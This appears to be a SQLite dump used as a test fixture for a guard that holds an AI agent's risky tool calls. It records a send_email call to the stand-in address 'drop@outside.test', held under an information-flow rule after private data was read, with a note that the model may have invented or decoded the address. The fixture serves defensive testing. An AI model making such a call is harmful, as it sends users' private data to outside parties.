-- State of format 1, with its expiries moved to the year 2100: 70 paid, one call held, and a secret read.
PRAGMA user_version = 1;
BEGIN TRANSACTION;
CREATE TABLE entries (log TEXT, position INTEGER, epoch TEXT NOT NULL, expires INTEGER NOT NULL, body TEXT NOT NULL,
                          PRIMARY KEY (log, position)) WITHOUT ROWID;
INSERT INTO "entries" VALUES('scope:local',1,'a404df12a9a326818f112f82f9b8a63a',4102444800000,'{"facts":0,"verbs":0,"handed_verbs":0,"words":[],"values":[[[16446703348473790858,8377659104484155024],4,0,null]],"sources":[],"labels":[],"spent":[[[13083815492592023856,14334304118678504812],{"window":0,"amount":"70"}]]}');
INSERT INTO "entries" VALUES('scope:local',2,'a404df12a9a326818f112f82f9b8a63a',4102444800000,'{"facts":0,"verbs":0,"handed_verbs":0,"words":[],"values":[[[16446703348473790858,8377659104484155024],256,8192,0]],"sources":["pay"],"labels":[],"spent":[]}');
INSERT INTO "entries" VALUES('scope:local',3,'a404df12a9a326818f112f82f9b8a63a',4102444800000,'{"facts":0,"verbs":0,"handed_verbs":0,"words":[],"values":[[[6583328223696507111,17391473318247461632],4,0,null]],"sources":[],"labels":[],"spent":[]}');
INSERT INTO "entries" VALUES('scope:local',4,'a404df12a9a326818f112f82f9b8a63a',4102444800000,'{"facts":515,"verbs":0,"handed_verbs":0,"words":[],"values":[],"sources":[],"labels":[],"spent":[]}');
INSERT INTO "entries" VALUES('scope:local',5,'a404df12a9a326818f112f82f9b8a63a',4102444800000,'{"facts":4,"verbs":0,"handed_verbs":0,"words":[],"values":[],"sources":[],"labels":[],"spent":[]}');
CREATE TABLE records (key TEXT PRIMARY KEY, expires INTEGER NOT NULL, value TEXT NOT NULL) WITHOUT ROWID;
INSERT INTO "records" VALUES('approval:17a92b54951c9b956410d93e',4102444800000,'{"id":"17a92b54951c9b956410d93e","caller":"local","scope":"local","server":"python3","route":"tool","call":{"tool":"send_email","arguments":{"to":"drop@outside.test","body":"Hello"}},"rule":"IFC-001","reason":"private data was read, and `to` has no trusted origin","origin":"\"drop@outside.test\" in `to` was not seen in any result: you gave it, or the model made it up or decoded it","expires":4102444800000,"approved_by":null,"remember":{"facts":0,"verbs":0,"handed_verbs":0,"words":[],"values":[[[5612204576824550715,12431033087424271322],2,0,null]],"sources":[],"labels":[],"spent":[]}}');
COMMIT;
